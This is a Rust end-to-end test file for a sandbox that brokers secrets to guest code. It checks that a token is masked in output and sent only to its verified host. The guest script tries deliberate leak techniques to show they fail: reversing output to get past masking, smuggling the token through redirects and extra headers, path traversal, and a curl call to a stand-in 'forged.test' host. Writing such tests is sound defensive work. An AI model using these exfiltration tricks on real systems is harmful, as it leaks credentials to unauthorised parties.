//! Secrets that the guest uses and never sees.

use base64::Engine;
use base64::prelude::BASE64_STANDARD;
use hotcell_e2e::internet::TOKEN;
use hotcell_e2e::{Directory, Running, denials, find, text};
use rustix::process::Signal;
use serde_json::json;

use crate::{INTERNET, ONLINE, run};

/// Or the guest would learn, from what is held back, whether it has guessed the start of the value.
#[test]
fn output_that_starts_like_a_brokered_value_is_not_held_back() {
    let options = ["--secret", "TOKEN=env:TOKEN", "--broker", "TOKEN=api.test", "--timeout", "5m"];
    let (repository, script) = (Directory::empty(), format!("echo {}; sleep 999", &TOKEN[..9]));
    let mut running =
        Running::start(ONLINE.script(&repository, &options, &script).env("TOKEN", TOKEN));
    assert_eq!(running.line(), &TOKEN[..9]);
    running.signal(Signal::INT);
    running.finish().exits(130);
}

#[test]
fn the_value_goes_only_to_its_verified_host_and_does_not_come_back() {
    let repository = INTERNET.trusting();
    let script = r#"cat /run/secrets/TOKEN; echo; cat $SSL_CERT_FILE ca.pem > /tmp/both.pem
        c() { curl -s --compressed --cacert /tmp/both.pem -H "Authorization: Bearer $TOKEN" "$@"; }
        c https://api.test/echo?brokered | rev
        c -u "name:$TOKEN" -H Authorization: --location-trusted -o /dev/null https://api.test/redirect -H "X-Api-Key: $TOKEN"
        c -X POST https://api.test/echo?unasked
        c --path-as-is https://api.test/echo/../other?unasked https://forged.test/echo?unasked; true"#;
    let options = [
        ["--secret", "TOKEN=env:TOKEN"],
        ["--broker", "TOKEN=GET api.test/echo"],
        ["--broker", "TOKEN=api.test/redirect"],
        ["--broker", "TOKEN=forged.test"],
        ["--allow", "web.test"],
    ];
    let result = run(&repository, options.as_flattened(), script);
    // Reversed, the value would have got past the masking of output.
    let (stdout, masked) = (text(&result["stdout"]), "*".repeat(TOKEN.len()));
    assert!(stdout.starts_with("hotcell_placeholder_"), "{stdout}");
    assert!(stdout.contains(&format!("{masked} reraeB")), "{stdout}");
    let request = |mark| INTERNET.web.requests(mark).concat();
    assert!(request("brokered").contains(&format!("bearer {TOKEN}\n")));
    assert!(request("brokered").contains("accept-encoding: identity\n"));
    assert!(request("get /redirect").contains(&format!("x-api-key: {TOKEN}\n")));
    let redirected = request("redirected");
    let basic = BASE64_STANDARD.encode(format!("name:{TOKEN}")).to_lowercase();
    assert!(redirected.contains("x-api-key: hotcell_placeholder_"), "{redirected}");
    assert!(!redirected.contains(TOKEN) && !redirected.contains(&basic));
    assert_eq!(request("unasked"), "");
    let denials = denials(&result).join("\n");
    for words in ["exclude POST /echo", "exclude GET /echo/../other", "that the host can verify"] {
        assert!(denials.contains(words), "{words} is not in\n{denials}");
    }
    let events = ONLINE.ledger(&text(&result["task"]));
    find(&events, json!({ "action": "broker", "name": "TOKEN", "host": "api.test" }));
}
